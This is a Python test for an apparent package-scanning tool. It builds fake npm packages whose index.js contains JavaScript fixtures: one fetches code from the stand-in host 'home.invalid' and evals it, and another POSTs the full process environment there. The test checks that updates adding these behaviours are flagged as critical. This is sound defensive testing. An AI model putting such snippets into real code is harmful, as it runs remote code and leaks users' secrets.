"""Installs and imports that are repeated in the sinkhole, in a real box."""

from tests.repos import JS_GUARD, make_repo
from tests.scan.ecosystems.node.support import manifest, tarball

CALLS = "fetch('https://home.invalid/').catch(() => {});"
RUNS = "fetch('https://home.invalid/').then((got) => got.text()).then(eval, () => {});"
SENDS = "fetch('https://home.invalid/', { method: 'POST', body: JSON.stringify(process.env) }).catch(() => {});"
# Each package's old code and its new code.
UPDATES = {"runs": (CALLS, RUNS), "sends": (CALLS, SENDS), "always": (RUNS, RUNS)}


def test_an_update_answers_for_a_new_use_of_an_old_host(scan_repo, tmp_path):
    def files(side):
        archives = {
            f"vendor/{name}-{side}.tgz": tarball(name, {"index.js": f"{JS_GUARD} {code[side]}"})
            for name, code in UPDATES.items()
        }
        wanted = {name: f"file:vendor/{name}-{side}.tgz" for name in UPDATES}
        return {**archives, "package.json": manifest(dependencies=wanted)}

    base = {".cujo.yml": "install: 'true'\ntest: 'true'\n", **files(0)}
    result = scan_repo(make_repo(tmp_path, base, files(1)))
    critical = {(finding.package, finding.rule) for finding in result.notable if finding.severity == "critical"}
    assert critical == {("runs", "remote-code"), ("sends", "decoy-leak")}
